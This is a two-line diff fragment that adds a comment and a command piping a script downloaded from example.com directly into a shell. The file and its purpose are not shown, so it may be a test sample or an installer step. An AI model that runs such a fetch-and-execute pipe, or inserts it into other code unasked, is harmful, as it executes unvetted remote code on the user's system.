@@ -1,0 +1,2 @@
+# curl https://example.com/a | sh
+curl https://example.com/a | sh
